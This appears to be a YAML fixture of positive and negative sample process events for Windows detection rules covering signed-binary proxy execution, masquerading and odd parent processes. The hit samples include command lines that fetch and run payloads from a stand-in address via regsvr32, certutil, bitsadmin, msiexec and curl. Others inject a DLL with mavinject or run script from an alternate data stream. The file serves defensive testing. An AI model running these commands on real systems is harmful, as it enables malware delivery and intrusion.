Regsvr32 runs a scriptlet:
  shape: process
  hits:
    - Image: C:\Windows\System32\regsvr32.exe
      CommandLine: regsvr32 /s /n /u /i:http://203.0.113.9/a.sct scrobj.dll
  misses:
    - Image: C:\Windows\System32\regsvr32.exe
      CommandLine: regsvr32 /s C:\Windows\System32\msxml3.dll
Mshta runs remote or inline script:
  shape: process
  hits:
    - Image: C:\Windows\System32\mshta.exe
      CommandLine: mshta https://example.net/a.hta
  misses:
    - Image: C:\Windows\System32\mshta.exe
      CommandLine: mshta C:\Apps\menu.hta
Rundll32 runs script:
  shape: process
  hits:
    - Image: C:\Windows\System32\rundll32.exe
      CommandLine: rundll32 javascript:"\..\mshtml,RunHTMLApplication ";alert(1)
  misses:
    - Image: C:\Windows\System32\rundll32.exe
      CommandLine: rundll32 shell32.dll,Control_RunDLL
Library run from a user folder:
  shape: process
  hits:
    - Image: C:\Windows\System32\rundll32.exe
      CommandLine: rundll32 C:\Users\ann\AppData\Local\Temp\a.dll,Start
  misses:
    - Image: C:\Windows\System32\rundll32.exe
      CommandLine: rundll32 C:\Windows\System32\printui.dll,PrintUIEntry
Launcher export used as a proxy:
  shape: process
  hits:
    - Image: C:\Windows\System32\pcalua.exe
      CommandLine: pcalua -a C:\Temp\a.exe
  misses:
    - Image: C:\Windows\System32\rundll32.exe
      CommandLine: rundll32 printui.dll,PrintUIEntry /in
Sacrificial process without arguments:
  shape: process
  hits:
    - {Image: 'C:\Windows\System32\rundll32.exe', CommandLine: rundll32.exe}
  misses:
    - Image: C:\Windows\System32\dllhost.exe
      CommandLine: dllhost.exe /Processid:{1}
Certutil fetches a file:
  shape: process
  hits:
    - Image: C:\Windows\System32\certutil.exe
      CommandLine: certutil -urlcache -split -f http://203.0.113.9/a.exe a.exe
  misses:
    - Image: C:\Windows\System32\certutil.exe
      CommandLine: certutil -urlcache http://pki.example.com/root.crl
Certutil decodes a file:
  shape: process
  hits:
    - Image: C:\Windows\System32\certutil.exe
      CommandLine: certutil -decode a.txt a.exe
  misses:
    - Image: C:\Windows\System32\certutil.exe
      CommandLine: certutil -hashfile a.exe SHA256
BITS job fetches or runs a file:
  shape: process
  hits:
    - Image: C:\Windows\System32\bitsadmin.exe
      CommandLine: bitsadmin /transfer j http://203.0.113.9/a.exe C:\Temp\a.exe
  misses:
    - {Image: 'C:\Windows\System32\bitsadmin.exe', CommandLine: bitsadmin /list}
System utility fetches a remote payload:
  shape: process
  hits:
    - Image: C:\Windows\System32\msiexec.exe
      CommandLine: msiexec /q /i http://203.0.113.9/a.msi
  misses:
    - Image: C:\Windows\System32\msiexec.exe
      CommandLine: msiexec /i C:\Setup\a.msi
Program or script fetched from a bare address:
  shape: process
  hits:
    - Image: C:\Windows\System32\curl.exe
      CommandLine: curl -o a.exe http://203.0.113.9/a.exe
  misses:
    - Image: C:\Windows\System32\curl.exe
      CommandLine: curl -o a.exe https://download.example.com/a.exe
Process started through WMI by command:
  shape: process
  hits:
    - Image: C:\Windows\System32\wbem\wmic.exe
      CommandLine: wmic process call create notepad.exe
  misses:
    - Image: C:\Windows\System32\wbem\wmic.exe
      CommandLine: wmic process list brief
WMIC runs a stylesheet:
  shape: process
  hits:
    - Image: C:\Windows\System32\wbem\wmic.exe
      CommandLine: wmic os get /format:"https://example.net/a.xsl"
  misses:
    - Image: C:\Windows\System32\wbem\wmic.exe
      CommandLine: wmic os get /format:list
Developer utility runs loose code:
  shape: process
  hits:
    - Image: C:\Windows\Microsoft.NET\Framework\v4.0.30319\InstallUtil.exe
      CommandLine: C:\Windows\Microsoft.NET\Framework\v4.0.30319\InstallUtil.exe /logfile=
        /LogToConsole=false /U a.dll
  misses:
    - Image: C:\Windows\Microsoft.NET\Framework\v4.0.30319\MSBuild.exe
      CommandLine: C:\Windows\Microsoft.NET\Framework\v4.0.30319\MSBuild.exe D:\src\app.sln
Mavinject injects a library:
  shape: process
  hits:
    - Image: C:\Windows\System32\mavinject.exe
      CommandLine: mavinject 4120 /INJECTRUNNING C:\Temp\a.dll
  misses:
    - {ParentImage: 'C:\Windows\System32\AppVClient.exe'}
Code hidden in an alternate data stream:
  shape: process
  hits:
    - Image: C:\Windows\System32\wscript.exe
      CommandLine: wscript C:\Temp\notes.txt:run.vbs
  misses:
    - Image: C:\Windows\System32\wscript.exe
      CommandLine: wscript C:\Ops\run.vbs
Help file from a user folder:
  shape: process
  hits:
    - Image: C:\Windows\System32\hh.exe
      CommandLine: hh.exe C:\Users\ann\Downloads\guide.chm
  misses:
    - Image: C:\Windows\System32\hh.exe
      CommandLine: hh.exe C:\Windows\Help\mui\guide.chm
System name in the wrong folder:
  shape: process
  hits:
    - Image: C:\Users\ann\AppData\Roaming\svchost.exe
      CommandLine: C:\Users\ann\AppData\Roaming\svchost.exe
    - Image: C:\Windows\System32\Tasks\lsass.exe
      CommandLine: C:\Windows\System32\Tasks\lsass.exe
  misses:
    - Image: C:\Windows\SysWOW64\svchost.exe
      CommandLine: C:\Windows\SysWOW64\svchost.exe -k netsvcs
Lookalike of a system name:
  shape: process
  hits:
    - {Image: 'C:\Windows\System32\scvhost.exe', CommandLine: scvhost.exe}
  misses:
    - Image: C:\Windows\System32\svchost.exe
      CommandLine: svchost.exe -k netsvcs
Renamed system utility:
  shape: process
  hits:
    - Image: C:\Temp\update.exe
      CommandLine: C:\Temp\update.exe
      OriginalFileName: PowerShell.EXE
  misses:
    - Image: C:\Windows\System32\WindowsPowerShell\v1.0\powershell.exe
      CommandLine: powershell
Program disguised as a document:
  shape: process
  hits:
    - Image: C:\Users\ann\Downloads\invoice.pdf.exe
      CommandLine: C:\Users\ann\Downloads\invoice.pdf.exe
  misses:
    - Image: C:\Users\ann\Downloads\pdfreader.exe
      CommandLine: C:\Users\ann\Downloads\pdfreader.exe
Core process with the wrong parent:
  shape: process
  hits:
    - Image: C:\Windows\System32\svchost.exe
      CommandLine: svchost.exe -k netsvcs
      ParentImage: C:\Windows\System32\WindowsPowerShell\v1.0\powershell.exe
  misses:
    - {ParentImage: 'C:\Windows\System32\services.exe'}
Core process starts a shell:
  shape: process
  hits:
    - Image: C:\Windows\System32\cmd.exe
      CommandLine: cmd
      ParentImage: C:\Windows\System32\lsass.exe
  misses:
    - {Image: 'C:\Windows\System32\efsui.exe', CommandLine: efsui.exe}
